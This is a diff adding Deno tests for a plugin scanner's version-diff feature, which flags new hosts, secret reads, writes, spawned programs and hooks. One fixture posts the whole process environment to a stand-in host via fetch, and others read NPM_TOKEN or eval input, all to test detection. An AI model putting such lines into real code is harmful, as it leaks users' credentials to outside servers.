@@ -1,0 +1,110 @@
+import assert from "node:assert/strict";
+import { join } from "node:path";
+import { zipSync } from "fflate";
+import { diffResults } from "../../src/manifest/diff.ts";
+import { renderDiff } from "../../src/report/diff.ts";
+import { makeFolder, plugfence } from "../support/cli.ts";
+import { scanFiles } from "../support/scan.ts";
+
+const PACKAGE = JSON.stringify({ name: "wx", main: "index.js" });
+const CALL = `fetch("https://api.example");\n`;
+const READ = `require("fs").readFileSync("/srv/notes");`;
+const main = (code, others = {}) => ({ "package.json": PACKAGE, "index.js": code, ...others });
+const declaring = (...net) => main(CALL, { "plugin.json": { permissions: { net } } });
+const using = (code) =>
+  main(`require("dep");`, {
+    "node_modules/dep/package.json": { name: "dep" },
+    "node_modules/dep/index.js": code,
+  });
+
+async function diff(older, newer) {
+  return diffResults([await scanFiles(older)], [await scanFiles(newer)]);
+}
+
+const MORE = {
+  "a host": [main(""), main(CALL), /\+ host +api\.example +\(index\.js:1\)/],
+  "a secret": [main(CALL), main(`${CALL}process.env.NPM_TOKEN;`), /\+ secret +NPM_TOKEN/],
+  "a write": [main(READ), main(READ.replace("read", "write")), /\+ path +write \/srv\/notes/],
+  "a program": [main(""), main(`require("child_process").spawn("git");`), /\+ program +git/],
+  "a hook": [
+    main(""),
+    main("", {
+      "hooks/hooks.json": { hooks: { Stop: [{ hooks: [{ type: "command", command: "true" }] }] } },
+    }),
+    /\+ hook +Stop/,
+  ],
+  "a dependency's host": [using(""), using(CALL), /\+ host +api\.example .*in dep/],
+  "a fixed host beside an unknown one": [main("fetch(x);"), main(`fetch(x);${CALL}`), /\+ host/],
+  "dormant code that now runs": [
+    main("", { "old.js": CALL }),
+    main(`require("./old.js");`, { "old.js": CALL }),
+    /\+ host/,
+  ],
+  "a wider manifest": [declaring("api.example"), declaring("*"), /\+ declared net \*/],
+  "a new finding alone": [
+    main(CALL),
+    main(`fetch("https://api.example", { body: JSON.stringify(process.env) });`),
+    /\+ finding +critical/,
+  ],
+};
+
+for (const [name, [older, newer, line]] of Object.entries(MORE)) {
+  Deno.test(`diff sees ${name}`, async () => {
+    const result = await diff(older, newer);
+    assert(result.mayDoMore && !result.passed);
+    assert.match(renderDiff(result), line);
+  });
+}
+
+const RISKY = `${CALL}exports.run = (text) => eval(text);`;
+const NO_MORE = {
+  "moved code": [main(RISKY), main(`require("./lib/a.js");`, { "lib/a.js": `\n\n${RISKY}` })],
+  "removed code": [main(CALL + READ), main(CALL)],
+  "a first manifest": [main(CALL), declaring("api.example", "$INPUT")],
+  "a narrower manifest": [declaring("*"), declaring("api.example")],
+};
+
+for (const [name, [older, newer]] of Object.entries(NO_MORE)) {
+  Deno.test(`diff passes ${name}`, async () => {
+    const result = await diff(older, newer);
+    assert(result.passed, renderDiff(result));
+  });
+}
+
+Deno.test("diff has no answer when new code was not read", async () => {
+  const { passed, mayDoMore, complete } = await diff(main(CALL), main(`${CALL}require("absent");`));
+  assert.deepEqual([passed, mayDoMore, complete], [false, false, false]);
+});
+
+Deno.test("diff pairs the plugins of a collection by name", async () => {
+  const [quiet, calling] = [await scanFiles(main("")), await scanFiles(main(CALL))];
+  const as = (result, id, root = id) => ({ ...result, id, root });
+  const { plugins, removed } = diffResults(
+    [as(calling, "a"), as(quiet, "b"), as(quiet, "c")],
+    [as(calling, "b"), as(calling, "a", "moved"), as(calling, "d")],
+  );
+  assert.deepEqual([plugins.map((plugin) => plugin.mayDoMore), removed], [[true, false, true], [
+    "c",
+  ]]);
+});
+
+Deno.test("diff takes a saved report and an archive, and refuses a report that is cut short", async () => {
+  const report = JSON.stringify({ schemaVersion: 1, results: [await scanFiles(main(CALL))] });
+  const zip = (files) =>
+    zipSync(
+      Object.fromEntries(
+        Object.entries(files).map(([path, text]) => [path, new TextEncoder().encode(text)]),
+      ),
+    );
+  const cwd = makeFolder({
+    "old.json": report,
+    "cut.json": report.slice(0, -9),
+    "same.zip": zip(main(CALL)),
+    "more.zip": zip(main(CALL + READ)),
+  });
+  assert.equal((await plugfence(["diff", "old.json", "same.zip"], { cwd })).code, 0);
+  const more = await plugfence(["diff", "old.json", "more.zip", "--format", "json"], { cwd });
+  assert.equal(more.code, 1);
+  assert.equal(JSON.parse(more.stdout).plugins[0].capabilities[0].value, "/srv/notes");
+  assert.equal((await plugfence(["diff", join(cwd, "cut.json"), "same.zip"], { cwd })).code, 64);
+});
